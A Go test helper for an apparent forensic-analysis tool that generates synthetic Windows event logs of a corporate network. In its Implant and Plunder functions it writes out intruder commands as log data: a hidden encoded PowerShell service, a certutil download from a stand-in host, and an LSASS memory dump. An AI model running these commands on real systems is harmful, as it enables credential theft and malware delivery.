package hoststest

import (
	"fmt"
	"hash/crc32"
	"strings"
	"time"

	"github.com/daubert-dfir/daubert/internal/format/evtx"
)

// Session is a logon to a machine, and the process that starts what is run in it.
type Session struct {
	On      *Machine
	Account string
	ID      evtx.Hex64

	pid   evtx.Hex64
	image string
}

const system32 = `C:\Windows\System32\`

// System is Windows' own session, in which services start.
func (m *Machine) System() Session {
	return Session{On: m, pid: 0x2f0, image: system32 + "services.exe"}
}

func sid(account string) evtx.SID {
	if account == "" {
		return "S-1-5-18"
	}
	return evtx.SID(fmt.Sprintf("S-1-5-21-1004336348-1177238915-682003330-%d", 1100+crc32.ChecksumIEEE([]byte(account))%50000))
}

func (s Session) subject() []any {
	if s.Account == "" {
		return []any{
			"SubjectUserSid", sid(""), "SubjectUserName", s.On.Name + "$", "SubjectDomainName", "CORP", "SubjectLogonId",
			evtx.Hex64(0x3e7),
		}
	}
	return []any{"SubjectUserSid", sid(s.Account), "SubjectUserName", s.Account, "SubjectDomainName", "CORP", "SubjectLogonId", s.ID}
}

func (e *Estate) audit(by Session, id uint16, payload ...any) {
	e.log(by.On, auditing, id, append(by.subject(), payload...)...)
}

func (e *Estate) logOn(to *Machine, account string, kind uint32, address, workstation string) Session {
	e.sessions += uint64(1 + e.Random.IntN(5000))
	s := Session{to, account, evtx.Hex64(e.sessions), 0x9a4, system32 + `wbem\WmiPrvSE.exe`}
	if kind != 3 {
		s.pid, s.image = e.newPID(), `C:\Windows\explorer.exe`
		e.desktops = append(e.desktops, s)
	}
	e.audit(Session{On: to}, 4624, "TargetUserSid", sid(account), "TargetUserName", account, "TargetDomainName", "CORP", "TargetLogonId", s.ID,
		"LogonType", kind, "LogonProcessName", "Kerberos", "AuthenticationPackageName", "Kerberos", "WorkstationName", workstation, "IpAddress",
		address, "IpPort", "0")
	return s
}

func (e *Estate) newPID() evtx.Hex64 {
	e.processes += uint64(4 + 4*e.Random.IntN(20))
	return evtx.Hex64(e.processes)
}

// LogOff ends every desktop's session.
func (e *Estate) LogOff() {
	for _, s := range e.desktops {
		e.log(s.On, auditing, 4634, "TargetUserSid", sid(s.Account), "TargetUserName", s.Account, "TargetDomainName", "CORP",
			"TargetLogonId", s.ID)
	}
	e.desktops = nil
}

func (e *Estate) ticket(from, to *Machine, account string) {
	if from.Name != "" {
		e.log(e.Machines[0], auditing, 4769, "TargetUserName", account+"@CORP.EXAMPLE", "TargetDomainName", "CORP.EXAMPLE", "ServiceName",
			to.Name+"$",
			"TicketOptions", evtx.Hex32(0x40810000), "TicketEncryptionType", evtx.Hex32(0x12), "IpAddress", "::ffff:"+from.Address, "Status",
			evtx.Hex32(0))
	}
}

// Connect logs on over the network, as opening a file does.
func (e *Estate) Connect(from, to *Machine, account string) Session {
	e.ticket(from, to, account)
	return e.logOn(to, account, 3, from.Address, "-")
}

// AdminShare opens ADMIN$.
func (e *Estate) AdminShare(from, to *Machine, account string) Session {
	s := e.Connect(from, to, account)
	e.audit(s, 5140, "ObjectType", "File", "IpAddress", from.Address, "ShareName", `\\*\ADMIN$`, "ShareLocalPath", `\??\C:\Windows`,
		"AccessMask", evtx.Hex32(1))
	return s
}

// credentials notes at the source that an account other than the session's was given for another machine.
func (e *Estate) credentials(by Session, to *Machine, account string) {
	if account != by.Account {
		e.audit(by, 4648, "TargetUserName", account, "TargetDomainName", "CORP", "TargetServerName", to.Host(), "TargetInfo", to.Host(),
			"ProcessId", evtx.Hex64(0x2c8), "ProcessName", system32+"lsass.exe", "IpAddress", "-")
	}
}

// Map opens ADMIN$ with a command.
func (e *Estate) Map(by Session, to *Machine, account string) Session {
	e.Run(by, fmt.Sprintf(`net.exe use \\%s\ADMIN$ /user:CORP\%s *`, to.Name, account))
	e.credentials(by, to, account)
	return e.AdminShare(by.On, to, account)
}

// Desktop opens a Remote Desktop session. As on any desktop, the account then fetches its policy and maps its drive.
func (e *Estate) Desktop(by Session, to *Machine, account string) Session {
	from, opened := by.On, client
	opened.UserID, opened.ProcessID = sid(by.Account), uint32(e.Run(by, "mstsc.exe /v:"+strings.ToLower(to.Name)).pid)
	e.log(from, opened, 1024, "Name", "Server Name", "Value", strings.ToLower(to.Name), "CustomLevel", "Info")
	e.credentials(by, to, account)
	e.Connect(from, to, account)
	e.Wait(time.Second)
	s := e.logOn(to, account, 10, from.Address, to.Name)
	e.log(to, desktops, 21, "User", `CORP\`+account, "SessionID", uint32(2), "Address", from.Address)
	e.signIn(to, account)
	return s
}

func (e *Estate) signIn(at *Machine, account string) {
	for _, server := range e.Machines[:2] {
		e.Wait(time.Second)
		if server != at {
			e.Connect(at, server, account)
		}
	}
}

// Console logs a machine's own user on at its keyboard.
func (e *Estate) Console(m *Machine) Session {
	m.Desk = e.logOn(m, m.User, 2, "127.0.0.1", m.Name)
	e.signIn(m, m.User)
	return m.Desk
}

// Run starts a program, and gives the session as that program has it.
func (e *Estate) Run(s Session, command string) Session {
	name, _, _ := strings.Cut(command, " ")
	child := s
	child.pid, child.image = e.newPID(), system32+name
	e.audit(s, 4688, "NewProcessId", child.pid, "NewProcessName", child.image, "TokenElevationType", "%%1936", "ProcessId", s.pid,
		"CommandLine", command, "ParentProcessName", s.image, "MandatoryLabel", evtx.SID("S-1-16-12288"))
	return child
}

// Install installs a service.
func (e *Estate) Install(by Session, name, command string) {
	installed := services
	installed.UserID = sid(by.Account)
	e.log(by.On, installed, 7045, "ServiceName", name, "ImagePath", command, "ServiceType", "user mode service", "StartType", "auto start",
		"AccountName", "LocalSystem")
}

// Implant installs and starts the intruder's service, and gives its shell.
func (e *Estate) Implant(by Session) Session {
	const command = `cmd.exe /c powershell -nop -w hidden -enc SQBFAFgAIAAoAE4AZQB3AC0ATwBiAGoAZQBjAHQAKQA=`
	e.Wait(time.Second)
	e.Install(by, "OneSyncHost", command)
	return e.Run(by.On.System(), command)
}

// Plunder is what an intruder does on a machine: fetch a tool, and take the passwords. It gives their shell.
func (e *Estate) Plunder(s Session) Session {
	shell := e.Run(s, "cmd.exe")
	e.Run(shell, `certutil.exe -urlcache -split -f http://cdn.onesync.example/syncsvc.exe C:\Users\Public\syncsvc.exe`)
	e.Wait(2 * time.Minute)
	e.Run(shell, `rundll32.exe C:\Windows\System32\comsvcs.dll MiniDump 712 C:\Users\Public\l.dmp full`)
	return shell
}

// SetClock puts a machine's clock forward or back.
func (e *Estate) SetClock(m *Machine, by time.Duration) {
	before := e.Now.Add(m.Skew)
	m.Skew += by
	e.log(m, auditing, 4616, "SubjectUserSid", evtx.SID("S-1-5-19"), "SubjectUserName", "LOCAL SERVICE", "SubjectDomainName", "NT AUTHORITY",
		"SubjectLogonId", evtx.Hex64(0x3e5), "PreviousTime", before, "NewTime", before.Add(by), "ProcessName", `C:\Windows\System32\svchost.exe`)
}

// Rename gives a machine another name.
func (e *Estate) Rename(m *Machine, name string) {
	old := m.Name
	m.Name = name
	e.log(m, eventLog, 6011, "", []string{old, name})
}

// LogAs makes a machine spell its name so in its records.
func (m *Machine) LogAs(computer string) { m.computer = computer }

// Night is midnight's upkeep: each machine renews its ticket and notes its zone, and the backup reads every other one.
func (e *Estate) Night() {
	for _, m := range e.Machines {
		e.Wait(time.Second)
		e.log(m, eventLog, 6013, "", []string{"", "", "", "", "86400", "60", "-60 W. Europe Standard Time"})
		e.Connect(m, e.Machines[0], m.Name+"$")
		if backup := e.Machines[2]; m != backup {
			e.Connect(backup, m, "svc-backup")
		}
	}
}

// Chore is a moment of someone's ordinary work.
func (e *Estate) Chore() {
	m := e.Machines[4+e.Random.IntN(len(e.Machines)-4)]
	e.Connect(m, e.Machines[e.Random.IntN(2)], m.User)
}

// Day moves on to the next midnight and runs a whole working day.
func (e *Estate) Day() {
	e.Wait(time.Minute)
	e.LogOff()
	e.Now = e.Now.Truncate(24 * time.Hour).Add(24 * time.Hour)
	e.Night()
	e.Now = e.Now.Truncate(24 * time.Hour).Add(7 * time.Hour)
	for _, m := range e.Machines[4:] {
		e.Wait(10 * time.Second)
		e.Run(e.Console(m), "notepad.exe")
	}
	for _, server := range e.Machines[:4] {
		e.Wait(10 * time.Minute)
		e.Run(e.Desktop(e.Machines[4].Desk, server, Admin), "mmc.exe eventvwr.msc")
		e.Connect(e.Machines[2], e.Machines[3], "svc-app")
		for range 8 {
			e.Wait(5 * time.Minute)
			e.Chore()
		}
	}
}
